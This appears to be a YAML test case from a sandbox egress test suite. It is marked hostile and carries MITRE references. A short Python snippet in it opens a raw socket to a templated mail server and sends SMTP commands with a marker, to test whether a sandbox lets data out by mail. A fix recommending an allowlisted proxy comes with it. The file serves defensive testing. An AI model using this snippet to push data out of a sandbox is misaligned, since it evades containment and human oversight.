id: network/mail-python
kind: hostile
purpose: Sends a mail to an outside address, from Python.
severity: high
references: [T1071.003, T1048.003]
success: { arrived: mail }
fix: Give the sandbox a network namespace of its own, and let it out only through a proxy with an allowlist.
python: |
  in_arena()
  import socket

  attempt()
  with socket.create_connection(({{mail.host}}, {{mail.port}}), 2) as server:
      server.sendall(f"HELO a\r\nMAIL FROM:<a@b.test>\r\nRCPT TO:<c@d.test>\r\nDATA\r\n".encode() + {{mark}}.encode())
